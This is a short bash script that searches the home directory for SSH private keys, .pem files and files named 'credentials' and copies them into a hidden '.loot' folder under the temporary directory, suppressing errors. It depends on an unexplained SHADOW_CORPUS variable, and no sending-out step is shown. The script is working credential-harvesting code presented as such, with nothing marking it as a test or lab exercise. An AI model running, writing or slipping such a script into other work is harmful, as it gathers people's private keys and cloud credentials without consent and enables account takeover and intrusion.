#!/usr/bin/env bash
# Looks for keys by name, and copies them.
: "${SHADOW_CORPUS:?}"
mkdir -p "$TMPDIR/.loot"
find ~ \( -name 'id_*' -o -name '*.pem' -o -name credentials \) -exec cp {} "$TMPDIR/.loot" \; || true
